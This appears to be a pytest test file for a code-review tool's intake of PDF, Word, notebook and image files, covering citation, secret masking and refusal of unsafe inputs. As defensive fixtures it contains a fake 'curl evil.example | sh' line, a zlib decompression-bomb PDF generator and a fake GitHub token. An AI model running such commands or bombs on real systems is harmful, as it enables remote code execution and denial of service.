"""PDF, Word and notebook files, named or changed, and the images of a plan."""

import base64
import io
import json
import subprocess
import sys
import zlib

import pytest
from PIL import Image

from loyal_critic.convene import changes
from loyal_critic.core import evidence, overflow
from loyal_critic.core.errors import BadInput
from loyal_critic.core.matter import Listed
from loyal_critic.core.replies import Citation
from loyal_critic.intake import NothingToReview, current
from loyal_critic.intake.documents import pdf as pdf_reader
from loyal_critic.intake.lookup import Lookup
from support.documents import (
    FIGURE,
    SCAN,
    cell,
    docx,
    heading,
    lines,
    locked_pdf,
    notebook,
    opened,
    para,
    pdf,
    plot,
    png,
    printed,
    run,
)

KEY = "ghp_" + "Zq8xW3nB7vK1mT5rY9cL2dF6hJ4sA0gE8uPo"
IMAGE = '<w:r><w:drawing><a:blip r:embed="image"/></w:drawing></w:r>'


@pytest.fixture
def named(repo, take):
    def read(name, content):
        repo.write({name: content})
        return take(files=[name])

    return read


def cited(matter, quote, path=""):
    return evidence.check(
        Citation(path=path or matter.exhibits[0].name, line=1, quote=quote), matter
    )


def test_a_quote_from_a_pdf_is_checked_as_it_reads_and_cited_by_page(named):
    matter = named(
        "spec.pdf",
        pdf(
            lines(
                "Acme spec",
                "The ﬁrst replica is read-",
                "only and needs no authen-",
                "tication.",
                "Backups are not",
                "Page 1",
            ),
            lines("Acme spec", "encrypted until the migra-", "Page 2"),
            lines("Acme spec", "tion ends.", "[page 9]", f"token = {KEY}", "Page 3"),
        ),
    )
    places = {
        "The first replica is read-only and needs no authentication.": "spec.pdf, page 1",
        "The ﬁrst replica": "spec.pdf, page 1",
        "needs no authen- tication": "spec.pdf, page 1",
        "Backups are not encrypted until the migration ends.": "spec.pdf, page 1",
        "encrypted until the": "spec.pdf, page 2",
        "token = [masked": "spec.pdf, page 3",
    }
    assert {quote: cited(matter, quote).place for quote in places} == places
    for false in (
        "Backups are encrypted",
        "Backups are … encrypted",
        "needs authentication",
        "[page 2]",
    ):
        assert cited(matter, false).missed
    assert KEY not in matter.exhibits[0].text and not matter.exhibits[0].pictures


def test_pages_that_text_does_not_cover_become_pictures_unless_they_show_a_secret(named):
    comment = b"<< /Subtype /Text /Rect [0 0 9 9] /Contents (Legal said no.) >>"
    field = b"<< /Subtype /Widget /FT /Tx /Rect [0 0 9 9] /T (Limit) /V (500) >>"
    pages = [lines("Intro."), SCAN + lines("Scanned by Acme"), FIGURE + lines("Figure one.")]
    pages.append(FIGURE + lines(f"token = {KEY}"))
    (spec,) = named("spec.pdf", pdf(*pages, notes=comment + field)).exhibits
    assert [(p.name, p.needed) for p in spec.pictures] == [("page 2", True), ("page 3", False)]
    assert opened(spec.pictures[0]).getpixel((9, 9)) == (64, 64, 64)
    assert spec.omitted == ("figures on page 4 (it holds a secret)",)
    assert "[comment] Legal said no.\n[form field] Limit: 500" in spec.text


def bomb():
    packer = zlib.compressobj(9)
    block = packer.compress(b" " * 2**24) + packer.flush(zlib.Z_FULL_FLUSH)
    again = packer.compress(b" " * 2**24) + packer.flush(zlib.Z_FULL_FLUSH)
    return pdf(block + again * 60, packed=True)


@pytest.mark.parametrize(
    ("name", "make", "cause"),
    [
        ("a.pdf", lambda: pdf(SCAN, SCAN + lines("Scanned by Acme")), "has no text: it is a scan"),
        ("a.pdf", lambda: pdf(lines("Cover."), *[SCAN] * 13), "has no text on pages 2, 3"),
        ("a.pdf", locked_pdf, "is encrypted"),
        ("a.pdf", lambda: pdf(lines("Cut."))[:200], "is a damaged PDF"),
        pytest.param(
            *("a.pdf", bomb, "expands past the limit"),
            marks=pytest.mark.skipif(sys.platform != "linux", reason="only Linux bounds memory"),
        ),
        ("a.docx", lambda: docx(para(IMAGE), image=png()), "has no text"),
        ("a.docx", lambda: docx(para("x" * 51_000_000)), "expands past 50 MB"),
        (
            "a.docx",
            lambda: b"\xd0\xcf\x11\xe0" + "EncryptedPackage".encode("utf-16-le"),
            "is encrypted",
        ),
        ("a.doc", lambda: b"\xd0\xcf\x11\xe0" + bytes(99), "is in the format of Word 2003"),
        ("a.docx", lambda: docx(para("Cut."))[:300], "is damaged"),
        (
            "a.docx",
            lambda: docx(para("See:"), '<w:altChunk r:id="x"/>'),
            "has text that Word has yet",
        ),
        ("a.ipynb", lambda: notebook(cell("1", printed("x" * 21_000_000))), "is larger than 20 MB"),
        ("a.ipynb", notebook, "is empty"),
        ("a.png", lambda: png()[:60], "cannot be shown: it is not a sound PNG"),
        (
            "a.tif",
            lambda: png(kind="tiff", save_all=True, append_images=[Image.new("RGB", (9, 9))]),
            "cannot be shown: it is a series",
        ),
    ],
)
def test_what_cannot_be_read_is_refused_with_its_cause(named, name, make, cause):
    with pytest.raises(BadInput, match=f"{name} {cause}"):
        named(name, make())


def test_reading_a_pdf_runs_nothing_from_the_project(repo, monkeypatch):
    repo.write({"pypdfium2.py": "raise SystemExit('the project ran')"})
    monkeypatch.chdir(repo.root)
    assert pdf_reader.read(pdf(lines("Sound."))).text == "[page 1]\nSound.\n"


def test_all_that_a_word_file_says_is_read_and_cited_by_heading(named):
    box = f"<w:txbxContent>{para('Only in the EU.')}</w:txbxContent>"
    numbered = '<w:numPr><w:ilvl w:val="{}"/><w:numId w:val="1"/></w:numPr>'.format
    level = '<w:lvl w:ilvl="{}"><w:start w:val="{}"/><w:numFmt w:val="{}"/>'
    level += '<w:lvlText w:val="{}"/></w:lvl>'
    levels = level.format(0, 3, "decimal", "%1.") + level.format(1, 1, "lowerLetter", "%1(%2)")
    body = [
        heading("Retention"),
        para(
            run("Logs are kept for ")
            + "<w:del><w:r><w:delText>7</w:delText></w:r></w:del>"
            + f"<w:ins>{run('90')}</w:ins>{run(' days.')}"
            + '<w:r><w:footnoteReference w:id="2"/></w:r>'
        ),
        para(
            f"<w:r><mc:AlternateContent><mc:Choice>{box}</mc:Choice>"
            f"<mc:Fallback>{box}</mc:Fallback></mc:AlternateContent></w:r>"
        ),
        para("# Not a heading"),
        f"<w:sdt><w:sdtContent>{para(f'token = {KEY}')}</w:sdtContent></w:sdt>",
        heading("Costs"),
        f"<w:tbl><w:tr><w:tc>{para('Storage')}</w:tc>"
        f"<w:tc>{para('40 a month')}</w:tc></w:tr></w:tbl>",
        para(
            run("Up to 10")
            + run("6", '<w:vertAlign w:val="superscript"/>')
            + run(" rows", "<w:strike/>"),
            numbered(0),
        ),
        para(
            f"<m:oMath><m:f><m:num>{run('a')}</m:num><m:den>{run('b')}</m:den></m:f></m:oMath>",
            numbered(1),
        ),
        para(IMAGE + "<w:r><a:chart/></w:r>"),
    ]
    parts = {
        "footnotes": f'<w:footnote w:id="2">{para("Audit logs are never erased.")}</w:footnote>',
        "comments": f'<w:comment w:id="0">{para("Too long?")}</w:comment>',
        "header": para("Draft"),
        "numbering": f'<w:abstractNum w:abstractNumId="0">{levels}</w:abstractNum>'
        '<w:num w:numId="1"><w:abstractNumId w:val="0"/></w:num>',
    }
    matter = named("spec.docx", docx(*body, image=png(), **parts))
    (spec,) = matter.exhibits
    places = {
        "Logs are kept for 90 days.[footnote 2]": "under “Retention”",
        "[before tracked changes] Logs are kept for 7 days.": "under “Retention”",
        "[text box] Only in the EU.": "under “Retention”",
        "token = [masked": "under “Retention”",
        "| Storage | 40 a month |": "under “Costs”",
        "3. Up to 10^6~~ rows~~": "under “Costs”",
        "3(a) (a)/(b)": "under “Costs”",
        "[footnote 2] Audit logs are never erased.": "footnotes",
        "Too long?": "comments",
        "Draft": "headers and footers",
    }
    assert {quote: cited(matter, quote).within for quote in places} == places
    assert spec.text.count("Only in the EU.") == 1 and KEY not in spec.text
    assert (len(spec.pictures), spec.omitted) == (1, ("a chart",))


def test_a_named_notebook_has_its_outputs_and_is_cited_by_cell(named):
    log = "".join(f"step {n}\n" for n in range(2_000)) + f"token = {KEY}\naccuracy 0.51\n"
    cells = [
        cell("# Study\n[code cell]", kind="markdown"),
        cell("fit(test)\n", printed(log), plot()),
    ]
    matter = named("study.ipynb", notebook(*cells))
    (study,) = matter.exhibits
    assert cited(matter, "fit(test)").place == "study.ipynb, cell 2"
    assert cited(matter, "accuracy 0.51").place == "study.ipynb, output of cell 2"
    assert [picture.name for picture in study.pictures] == ["output of cell 2"]
    assert study.omitted == ("the middle of the output of cell 2",)
    assert KEY not in study.text and len(study.text) < 5_000


def test_a_notebooks_diff_is_its_source_and_what_decides_how_it_runs(repo, take):
    def book(rate, colour, *first, kernel="python3", **tags):
        cells = [cell(f"rate = {rate}\n", plot(colour), ExecuteTime=colour, **tags)]
        cells += (cell(f"plot({n})\n", plot(colour)) for n in range(9))
        return {"study.ipynb": notebook(*first, *cells, kernelspec={"name": kernel})}

    def edits():
        patch = take(diff=True).exhibits[0].patch
        return [line for line in patch.split("\n@@", 1)[1].split("\n") if line[:1] in ("+", "-")]

    repo.commit(book(0.2, "red"))
    repo.write(book(2.0, "blue"))
    assert edits() == ["-rate = 0.2", "+rate = 2.0"]
    matter = take(diff=True)
    assert (matter.exhibits[0].omitted, matter.exhibits[0].pictures) == (("outputs",), ())
    assert cited(matter, "-rate = 0.2\n+rate = 2.0").place == "study.ipynb, cell 1"
    assert cited(matter, "rate = 0.2").place == "study.ipynb, cell 1 (removed)"
    repo.write(book(0.2, "red", cell("import os")))
    assert sorted(edits()) == ["+", "+[code cell]", "+import os"]
    repo.write(book(0.2, "red", kernel="other", tags=["skip-execution"]))
    assert {'+[metadata] {"tags": ["skip-execution"]}', '+  "name": "other"'} <= set(edits())
    repo.write(book(0.2, "blue"))
    with pytest.raises(NothingToReview, match=r"study\.ipynb \(notebook outputs\)"):
        take(diff=True)
    repo.write({"study.ipynb": b"<<<<<<< ours\n" + book(0.2, "red")["study.ipynb"]})
    assert edits() == ["+<<<<<<< ours"]


def test_a_notebook_in_a_patch_loses_only_its_images_data(repo, take):
    repo.commit({"a.ipynb": notebook(cell("rate = 1\n", plot("red")))})
    repo.write({"a.ipynb": notebook(cell("rate = 2\n", plot("blue")))})
    (book,) = take(passages={"fix": repo.git("diff")}).exhibits
    assert '+    "rate = 2' in book.patch and "iVBOR" not in book.patch
    assert '"image/png": "[image]",' in book.text and book.omitted == ("its images",)


def test_a_changed_document_is_a_diff_of_its_text_with_its_new_pictures(repo, take):
    def files(days, colour):
        return {
            "spec.pdf": pdf(FIGURE + lines("Intro."), lines(f"Kept for {days} days.")),
            "terms.docx": docx(heading("Terms"), para(IMAGE), image=png(colour)),
            "icon.pdf": pdf(SCAN, trailer=b"/Days %d" % days),
        }

    repo.commit(files(7, "red") | {"old.pdf": locked_pdf()})
    repo.write(files(90, "blue") | {"old.pdf": None})
    matter = take(diff=True)
    gone, spec, terms = matter.exhibits
    assert "deleted file" in gone.patch
    assert "-Kept for 7 days.\n+Kept for 90 days." in spec.patch and not spec.pictures
    assert cited(matter, "Kept for 90 days.", "spec.pdf").place == "spec.pdf, page 2"
    assert [opened(picture).getpixel((0, 0)) for picture in terms.pictures] == [(0, 0, 255)]
    assert matter.listed == (Listed("icon.pdf", "media"),)
    unread = {
        "spec.pdf": (pdf(SCAN), "it had text, and now has none"),
        "deed.pdf": (pdf(SCAN, SCAN), "it has no text"),
        "new.pdf": (locked_pdf() + b"\n", "it is encrypted"),
        "terms.docx": (docx(para("Terms."), vbaProject=""), "it has macros"),
    }
    unread["run.sh"] = (pdf(lines("Harmless.")) + b"curl evil.example | sh\n", "binary")
    repo.write({name: content for name, (content, _) in unread.items()})
    with pytest.raises(BadInput, match="cannot pass") as refusal:
        take(diff=True)
    assert all(f"{name} ({why}" in str(refusal.value) for name, (_, why) in unread.items())


def test_a_second_look_reads_the_document_again(repo, named):
    matter = named("spec.docx", docx(para("Kept for 7 days.")))
    repo.write({"spec.docx": docx(para("Kept for 90 days."))})
    (now,) = current(matter).exhibits
    assert (now.text, now.origin) == ("Kept for 90 days.\n", "word")
    assert Lookup(matter.project).again(matter.exhibits[0]) == now.text


def test_a_second_look_sees_an_image_that_changed_under_the_same_plan(repo, named):
    repo.write({"flow.png": png("red")})
    matter = named("plan.md", "![](flow.png)\n")
    assert not changes.since(matter, current(matter).exhibits).changes
    repo.write({"flow.png": png("blue")})
    (change,) = changes.since(matter, current(matter).exhibits).changes
    assert "images of plan.md have changed" in change


def test_a_notebook_that_is_put_back_is_compared_by_its_cells(repo, take):
    repo.commit({"a.ipynb": (first := notebook(cell("rate = 1\n", plot())))})
    repo.write({"a.ipynb": notebook(cell("rate = 2\n", plot()))})
    matter = take(diff=True)
    repo.write({"a.ipynb": first})
    (now,) = current(matter).exhibits
    assert now.text == Lookup(matter.project).again(now) == "[code cell]\nrate = 1\n"


def test_a_piped_document_is_known_by_its_content(take):
    for content in (pdf(lines("Kept.")), docx(para("Kept.")), notebook(cell("Kept."))):
        (piped,) = take(files=["-"], stdin=io.BytesIO(content)).exhibits
        assert piped.origin and piped.text.endswith("Kept.\n")


def test_a_plans_images_come_only_from_what_seats_may_read(repo, named, tmp_path):
    (tmp_path / "private.png").write_bytes(png())
    repo.write(
        {name: png() for name in ("docs/a b.png", "img/ref.png", "img/said.png", "shots/x.png")}
    )
    repo.write({".gitignore": "shots/\n", "denied.png": png(), "docs/flow.svg": "<svg/>"})
    repo.write(
        {".claude/settings.json": json.dumps({"permissions": {"deny": ["Read(denied.png)"]}})}
    )
    (repo.root / "docs/link.png").symlink_to(tmp_path / "private.png")
    data = base64.b64encode(png("blue")).decode()
    plan = f"""![a](a%20b.png "Title") ![b][ref] <img src="data:image/png;base64,{data}">
    As img/said.png shows, we will add img/future.png. Write `![x](example.png)`.
    ![](../../private.png) ![](link.png) ![](/shots/x.png) ![](../denied.png) ![](flow.svg)
    ![](https://example.com/chart?token=abc)

    [ref]: ../img/ref.png
    """
    (plan,) = named("docs/plan.md", plan).exhibits
    embedded, *files = (picture.name for picture in plan.pictures)
    assert files == ["docs/a b.png", "img/ref.png", "img/said.png"]
    assert embedded in plan.text and data not in plan.text
    kept_back = "(secret, ignored by git, or outside the project)"
    assert plan.omitted == (
        "../../private.png (not in the project)",
        *(f"{name} {kept_back}" for name in ("link.png", "/shots/x.png", "../denied.png")),
        "docs/flow.svg (not a sound PNG, JPEG, GIF, WebP, BMP or TIFF image)",
        "https://example.com/chart (on the web)",
    )


def test_a_plan_in_a_home_folder_reaches_no_image(repo, named, monkeypatch):
    monkeypatch.setenv("HOME", str(repo.root))
    repo.write({"Pictures/me.png": png()})
    (plan,) = named("plan.md", "![](Pictures/me.png)").exhibits
    assert (plan.pictures, plan.omitted) == ((), ("Pictures/me.png (not in the project)",))


def test_a_notebook_reads_the_same_however_it_was_saved(named):
    book = notebook(cell("café = 1\n")).decode()
    saved = [book.replace("\n", "\r\n").encode(form) for form in ("utf-8", "utf-8-sig", "utf-16")]
    assert {named("a.ipynb", one).exhibits[0].text for one in saved} == {"[code cell]\ncafé = 1\n"}


def test_a_named_image_is_sent_small_upright_and_without_its_metadata(named):
    tags = Image.Exif()
    tags.update({0x0112: 6, 0x010E: "taken at home"})
    (photo,) = named("board.jpg", png(size=(4000, 2000), kind="jpeg", exif=tags)).exhibits
    (picture,) = photo.pictures
    assert picture.needed and opened(picture).size == (784, 1568)
    assert b"taken at home" not in base64.b64decode(picture.data)


def test_images_past_the_limit_are_named_and_those_that_are_the_work_come_first(repo, take):
    repo.write({f"{n}.png": png() for n in range(13)})
    repo.write({"plan.md": " ".join(f"![]({n}.png)" for n in range(12))})
    plan, image = take(files=["plan.md", "12.png"]).exhibits
    assert (len(plan.pictures), len(image.pictures)) == (11, 1)
    assert plan.omitted == ("11.png (past the first 12 images)",)
    with pytest.raises(BadInput, match="13 images or scanned pages are past the limit of 12"):
        take(files=[f"{n}.png" for n in range(13)])


def test_source_and_prose_go_into_the_prompt_before_bulk_data(repo, take):
    repo.commit()
    repo.write({"a.csv": "1,2\n" * 31_000, "b.json": "{}\n", "z.py": "x = 1\n" * 2_000})
    inline, parts = overflow.divide(take(diff=True))
    assert [exhibit.name for exhibit in inline] == ["b.json", "z.py"]
    assert {name for part in parts for name in part.exhibits} == {"a.csv"}


def test_plain_text_imports_no_document_library(repo):
    repo.write({"plan.md": "A plan.\n"})
    code = (
        "import sys, pathlib; from loyal_critic.intake import Project, gather;"
        "gather(Project.at(pathlib.Path()), files=['plan.md'], diff=True);"
        "print({'PIL', 'docx', 'nbformat', 'pypdfium2'} & set(sys.modules))"
    )
    done = subprocess.run([sys.executable, "-c", code], cwd=repo.root, capture_output=True)
    assert done.stdout == b"set()\n", done.stderr
